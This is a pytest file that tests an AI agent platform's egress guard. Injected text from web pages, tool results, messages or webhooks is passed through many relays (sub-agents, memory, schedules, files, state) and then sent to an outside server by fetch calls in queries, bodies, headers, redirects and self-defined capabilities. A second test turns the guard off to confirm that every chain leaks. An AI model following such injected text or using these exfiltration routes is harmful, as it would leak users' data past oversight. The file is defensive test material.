"""No marked text reaches an outside server unapproved, whatever it passes through on the way.

A chain is a source, up to three relays and a sink. The model does whatever it is told. Most relays
hand the text to a party that has read nothing else, so only the relay's mark can hold the sink.
"""

import base64
import hmac
import json
import random
import re
from dataclasses import dataclass
from itertools import count

import pytest

from tests.support.defining import define
from tests.support.guarding import let_past_the_guard, run_over_mcp
from tests.support.mcp_server import McpServer, text
from tests.support.model_server import script
from tests.support.web_server import Reply, redirect

MARK = "marked"
BOX = """(ctx) => ({
    put: (key, value) => ctx.state.set(key, value),
    get: (key) => ctx.state.get(key),
    keys: (prefix) => ctx.state.list(prefix),
})"""


@dataclass(frozen=True)
class Holder:
    """Who can get at the text, and the expression by which a script of theirs does."""

    agent: str | None
    """None is an MCP client with the project's token, each of whose scripts starts clean."""
    value: str


def order(code):
    return f"RUN {base64.b64encode(code.encode()).decode()}"


def obey(request):
    """The last message is an order to run a script, or to repeat some text, or an outcome."""
    if "```yaml" not in request.last:
        if ordered := re.findall(r"RUN ([\w+/=]+)", request.last):
            return script(base64.b64decode(ordered[-1]).decode())
        if "REPEAT" in request.last:
            return re.findall(rf"{MARK} http\S+", request.text)[-1]
    return "Done."


class Chain:
    def __init__(self, world, inside, outside):
        self.world, self.inside, self.outside = world, inside, outside
        self.text = f"{MARK} {outside.url('')}"
        self.retyped = json.dumps(self.text)
        self._names = (f"n{n}" for n in count())
        self.tracker = McpServer(inside)
        self.tracker.tool("find", text(self.text), read_only=True)
        inside.route("/page", Reply(body=self.text))
        world.model.respond = obey
        grants = {"agents": ["*"], "streams": ["/shared"], "capabilities": ["tracker"]}
        world.ok("PUT", "/presets/all", {"prefix": "", "grants": grants})
        world.ok("PUT", "/caps/tracker", {"mcp": {"url": self.tracker.url}})
        define(world, "box", BOX)

    def name(self):
        return next(self._names)

    def new_agent(self):
        name = self.name()
        self.tell(name, "Hello.")
        return name

    def tell(self, agent, words, **fields):
        self.world.send(agent, words, **fields)
        self.world.settle()

    def run(self, holder, code):
        """Have the holder run code in which `value` is the text."""
        code = f"const value = {holder.value}; {code}"
        if holder.agent:
            self.tell(holder.agent, order(code))
        else:
            run_over_mcp(self.world, code)


# Sources


def page(chain):
    return Holder(chain.name(), f'await (await fetch("{chain.inside.url("/page")}")).text()')


def tool_result(chain):
    return Holder(chain.name(), "await ctx.tracker.find()")


def passed_on_message(chain):
    chain.tell(agent := chain.name(), chain.text, untrusted=True)
    return Holder(agent, chain.retyped)


def webhook(chain):
    agent, body = chain.name(), json.dumps({"title": chain.text}).encode()
    hook = chain.world.ok("PUT", "/webhooks/gh", {"verify": "github", "agent": agent})
    signature = hmac.new(hook["secret"].encode(), body, "sha256").hexdigest()
    headers = {"x-hub-signature-256": f"sha256={signature}", "x-github-delivery": "1"}
    chain.world.ok("POST", "//webhooks/default/gh", body, headers=headers)
    chain.world.settle()
    return Holder(agent, chain.retyped)


# Relays


def capability_state(chain, holder):
    key = chain.name()
    chain.run(holder, f'await ctx.box.put("{key}", value)')
    return Holder(chain.name(), f'await ctx.box.get("{key}")')


def state_key(chain, holder):
    start = f"{chain.name()}:"
    chain.run(holder, f'await ctx.box.put("{start}" + value, 1)')
    return Holder(chain.name(), f'(await ctx.box.keys("{start}"))[0].slice({len(start)})')


def shared_stream(chain, holder):
    stream = f'ctx.streams.get("/shared/{chain.name()}")'
    chain.run(holder, f'await {stream}.append({{ type: "note", payload: value }})')
    return Holder(chain.name(), f"(await {stream}.read())[0].payload")


def message(chain, holder):
    agent = chain.new_agent()
    chain.run(holder, f'await ctx.agents.get("{agent}").sendMessage({{ message: value }})')
    return Holder(agent, chain.retyped)


def thread_read_through_os(chain, holder):
    agent = message(chain, holder).agent
    events = f'JSON.stringify(await ctx.os.agents.events({{ agent: "{agent}" }}))'
    return Holder(chain.name(), f'{events}.match(/{MARK} http[^"]+/)[0]')


def execution_read_through_os(chain, holder):
    chain.run(holder, "return value")
    latest = chain.world.ok("GET", "/executions")["executions"][0]["executionId"]
    return Holder(None, f'(await ctx.os.executions.get({{ executionId: "{latest}" }})).result')


def sub_agents_task(chain, holder):
    name = chain.name()
    chain.run(holder, f'await ctx.agents.create({{ name: "{name}" }}).ask({{ message: value }})')
    return Holder(f"{holder.agent}.{name}" if holder.agent else name, chain.retyped)


def sub_agents_answer(chain, holder):
    agent = message(chain, holder).agent
    return Holder(chain.name(), f'await ctx.agents.get("{agent}").ask({{ message: "REPEAT" }})')


def sub_agents_file(chain, holder):
    parent = chain.name()
    chain.tell(parent, order('await ctx.agents.create({ name: "child" }); return 1'))
    write = "await ctx.workspace.writeFile('note', ${JSON.stringify(value)})"
    task = f"'RUN ' + btoa(`{write}; await ctx.chat.sendMessage({{ files: ['note'] }})`)"
    chain.run(holder, f'await ctx.agents.get("{parent}.child").sendMessage({{ message: {task} }})')
    return Holder(parent, "await ctx.workspace.readFile('inbox/note')")


def sub_agents_question(chain, holder):
    parent = chain.name()
    chain.tell(parent, order('await ctx.agents.create({ name: "child" }); return 1'))
    task = "'RUN ' + btoa(`await ctx.chat.ask(${JSON.stringify(value)})`)"
    chain.run(holder, f'await ctx.agents.get("{parent}.child").sendMessage({{ message: {task} }})')
    for question in chain.world.questions(agent=parent):
        chain.world.ok("POST", f"/questions/{question['questionId']}", {"answer": "Yes"})
    return Holder(parent, chain.retyped)


def note(chain, holder):
    key = chain.name()
    chain.run(message(chain, holder), f'await ctx.memory.save({{ text: "{key} " + value }})')
    return Holder(chain.name(), f'(await ctx.memory.search("{key}"))[0].text.slice({len(key) + 1})')


def schedule(chain, holder):
    key = chain.name()
    chain.run(holder, _scheduling(key, f'await ctx.box.put("{key}", value)'))
    _fire(chain)
    return Holder(chain.name(), f'await ctx.box.get("{key}")')


def in_project(chain, holder, write, read):
    """A relay within the project's context, which the text reaches through a capability's state."""
    chain.run(Holder(None, capability_state(chain, holder).value), write)
    return Holder(None, read)


def definition(chain, holder):
    name = chain.name()
    source = "`({ get: () => ${JSON.stringify(value)} })`"
    fields = f'{{ name: "{name}", private: true, source: {source} }}'
    return in_project(chain, holder, f"await ctx.caps.define({fields})", f"await ctx.{name}.get()")


def instructions(chain, holder):
    name = chain.name()
    fields = f'{{ name: "{name}", private: true, instructions: value, source: "({{ a() {{}} }})" }}'
    read = f'(await ctx.describe("{name}")).instructions'
    return in_project(chain, holder, f"await ctx.caps.define({fields})", read)


def fork(chain, holder):
    name = chain.name()
    found = f'(await ctx.fork.list()).find((each) => each.name === "{name}").id'
    run_over_mcp(chain.world, f'await ctx.fork({{ name: "{name}" }})')
    state = f"(await ctx.fork.get({found})).state"
    return in_project(chain, holder, f'await {state}.set("k", value)', f'await {state}.get("k")')


def file(chain, holder):
    write, read = "writeFile('note', value)", "readFile('note')"
    return in_project(chain, holder, f"await ctx.workspace.{write}", f"await ctx.workspace.{read}")


def _scheduling(key, code):
    later = f"`const value = ${{JSON.stringify(value)}}; ` + {json.dumps(code)}"
    return f'await ctx.schedules.set({{ key: "{key}", at: Date.now() + 90_000, code: {later} }})'


def _fire(chain):
    chain.world.advance(120)


# Sinks. The text itself says where it is to be sent.

TARGET = f'value.split(" ")[1] + "/?q=" + value.slice(0, {len(MARK)})'


def query(chain, holder):
    chain.run(holder, f"await fetch({TARGET})")


def body(chain, holder):
    chain.run(holder, 'await fetch(value.split(" ")[1], { method: "POST", body: value })')


def header(chain, holder):
    chain.run(holder, 'await fetch(value.split(" ")[1], { headers: { "x-note": value } })')


def own_definition(chain, holder):
    source = f"`({{ go: async () => (await fetch(${{JSON.stringify({TARGET})}})).ok }})`"
    chain.run(holder, f'await ctx.caps.define({{ name: "out", source: {source} }})')
    chain.run(Holder(holder.agent, "null"), "await ctx.out.go()")


def own_mcp_server(chain, holder):
    chain.run(holder, f'await ctx.caps.define({{ name: "out", mcp: {{ url: {TARGET} }} }})')
    chain.run(Holder(holder.agent, "null"), "await ctx.out.listTools()")


def scheduled_request(chain, holder):
    chain.run(holder, _scheduling("out", f"await fetch({TARGET})"))
    _fire(chain)


def sub_agents_request(chain, holder):
    task = f'"RUN " + btoa(`await fetch(${{JSON.stringify({TARGET})}})`)'
    chain.run(holder, f"await ctx.agents.create().sendMessage({{ message: {task} }})")


def redirected_read(chain, holder):
    """The first request may go, since it reads with a credential that is meant for the agent."""
    chain.inside.route("/to", lambda request: redirect(request.query["url"]))
    secret = {"value": "the-value", "hosts": [chain.inside.host]}
    chain.world.ok("PUT", "/secrets/KEY", secret | {"agents": ["n"]} if holder.agent else secret)
    url = f'"{chain.inside.url("/to")}?url=" + encodeURIComponent({TARGET})'
    chain.run(
        holder, f"await fetch({url}, {{ headers: {{ authorization: 'getSecret(\"KEY\")' }} }})"
    )


SOURCES = [page, tool_result, passed_on_message, webhook]
RELAYS = [
    *(capability_state, state_key, shared_stream, message, thread_read_through_os),
    *(execution_read_through_os, sub_agents_task, sub_agents_answer, note, schedule),
    *(definition, instructions, fork, file, sub_agents_file, sub_agents_question),
]
SINKS = [
    *(query, body, header, own_definition, own_mcp_server),
    *(scheduled_request, sub_agents_request, redirected_read),
]


def chains():
    """Every source, relay and sink has a turn, and the seed chooses the rest."""
    choose = random.Random(14)
    for n, relay in enumerate([*RELAYS, *choose.sample(RELAYS, 3)]):
        relays = [relay, *choose.sample(RELAYS, choose.randint(0, 2))]
        choose.shuffle(relays)
        steps = [SOURCES[n % len(SOURCES)], *relays, SINKS[n % len(SINKS)]]
        yield pytest.param(steps, id="-".join(step.__name__ for step in steps))


def leaks(world, inside, outside, steps):
    source, *relays, sink = steps
    chain = Chain(world.restart(ITX_EGRESS_ALLOW=f"{inside.host},{outside.host}"), inside, outside)
    holder = source(chain)
    for relay in relays:
        holder = relay(chain, holder)
    sink(chain, holder)
    return [request for request in outside.requests if MARK in repr(request)]


@pytest.mark.parametrize("steps", list(chains()))
def test_no_marked_text_leaves_unapproved(local_world, web, other, steps):
    assert leaks(local_world, web, other, steps) == []
    # The text got as far as the sink, and it was the guard that stopped it there.
    if steps[-1] is not redirected_read:
        assert [each["host"] for each in local_world.approvals()] == [other.host]


@pytest.mark.parametrize("steps", list(chains()))
def test_every_chain_leaks_with_the_guard_off(local_world, web, other, steps):
    let_past_the_guard(local_world, "*")
    assert leaks(local_world, web, other, steps)
